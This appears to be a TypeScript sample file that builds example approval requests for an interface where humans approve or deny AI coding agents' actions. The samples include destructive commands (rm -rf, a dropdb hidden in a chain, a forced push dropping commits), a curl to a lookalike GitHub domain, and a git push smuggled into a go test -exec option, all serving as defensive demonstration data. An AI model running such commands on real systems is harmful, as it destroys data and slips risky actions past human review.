/** Varied requests to draw. The first is the one in the README. */
import type { Approval } from '../src/core/model/approval.ts';
import { factsOf } from '../src/text/facts.ts';
import { answered, approval } from '../test/chat-surface/views/fixtures.ts';

const SHOP = '/home/dev/shop';
const GRANTS: Approval['options'] = ['approve', 'deny', 'allow-hour', 'allow-always'];
const COMMAND = { kind: 'command', command: 'command', cwd: 'cwd' } as const;
const DIFF = { kind: 'diff', path: 'path', removed: 'old', added: 'new' } as const;
const inShop = { agent: 'default', tool: 'Bash', project: SHOP, title: 'Claude Code in shop' };

function shell(command: string, cause: Partial<Approval['cause']>, fields: Partial<Approval> = {}): Approval {
  const facts = factsOf({ command, cwd: SHOP }, COMMAND);
  return approval({ ...inShop, facts, cause: { does: 'unknown', text: command, ...cause }, ...fields });
}

const forcePush = shell(
  'git push --force',
  { does: 'publish' },
  {
    title: undefined,
    anonymous: true,
    preview: [
      {
        kind: 'push',
        remote: 'origin',
        branch: 'main',
        forced: true,
        isDefault: true,
        sent: { count: 1, names: ['Speed up search'] },
        dropped: { count: 2, names: ['Fix the refund total', 'Add gift cards'] },
      },
    ],
  },
);
const names = ['uploads/a.png', 'uploads/b.png', 'uploads/c.pdf'];
const patch =
  '@@ -11,3 +11,3 @@\n const rate = 0.2;\n-const total = net;\n+const total = net * (1 + rate);\n return total;';

export const SAMPLES: Approval[] = [
  forcePush,
  shell(
    'rm -rf uploads',
    { does: 'destroy' },
    { preview: [{ kind: 'delete', count: 137, names, bytes: 48e6, unrecoverable: 12 }] },
  ),
  shell(
    'npm run lint && npm test -- --coverage 2>&1 | tail -20 && dropdb shop_staging && npm run build && git status',
    {
      does: 'destroy',
      text: 'dropdb shop_staging',
    },
  ),
  shell(
    'shopctl status --verbose',
    {},
    {
      options: GRANTS,
      grant: { kind: 'program', name: 'shopctl status', project: SHOP, scripts: [], unsandboxed: false },
    },
  ),
  approval({
    ...inShop,
    tool: 'Edit',
    facts: factsOf({ path: `${SHOP}/src/cart.ts`, old: 'net;', new: 'net * (1 + rate);' }, DIFF),
    cause: { does: 'edit', text: `${SHOP}/src/cart.ts` },
    preview: [{ kind: 'file', path: `${SHOP}/src/cart.ts`, change: 'edited', lines: { added: 1, removed: 1 }, patch }],
    options: GRANTS,
    grant: { kind: 'edit', project: SHOP },
  }),
  approval({
    ...inShop,
    tool: 'Edit',
    facts: factsOf({ path: `${SHOP}/compose.yaml`, old: 'DB_PASSWORD=hunter2', new: 'DB_PASSWORD=hunter3' }, DIFF),
    distinctSecrets: 2,
  }),
  shell(
    'npm install left-pad',
    { does: 'system', why: 'dependency' },
    { title: 'Codex in shop', display: { ...COMMAND, mayLeaveSandbox: true } },
  ),
  shell('ssh prod', { does: 'publish' }, { title: 'Codex in shop' }),
  shell('curl https://g\u0456thub.com/shop/setup.sh', { does: 'fetch' }),
  shell("go test -exec 'git push -f' ./...", { does: 'publish', why: 'option', detail: '-exec' }),
  approval({
    agent: 'support',
    anonymous: true,
    tool: 'refund',
    rule: 'large refunds',
    quorum: 2,
    reason: 'The parcel never arrived',
    facts: factsOf({ order: 'A-1042', usd: 480 }),
  }),
  answered({ ...forcePush, reason: 'Push the rebased branch' }, 'deny', 'ana', { note: 'Open a pull request' }),
];
